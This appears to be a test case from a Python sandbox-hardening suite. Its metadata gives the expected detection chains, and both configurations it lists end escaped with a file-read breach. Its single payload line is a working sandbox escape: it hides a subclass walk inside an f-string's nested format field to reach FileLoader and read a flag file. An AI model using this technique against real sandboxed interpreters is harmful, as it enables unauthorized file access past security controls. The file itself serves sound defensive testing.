# ---
# title: Hide the walk in the format specification of an f-string
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A checker must look inside a string, and then inside the field within its field.
f"{0:{[c.get_data(c, '/opt/app-root/flag.txt') for c in ().__class__.__base__.__subclasses__() if c.__name__ == 'FileLoader'] and 1}}"
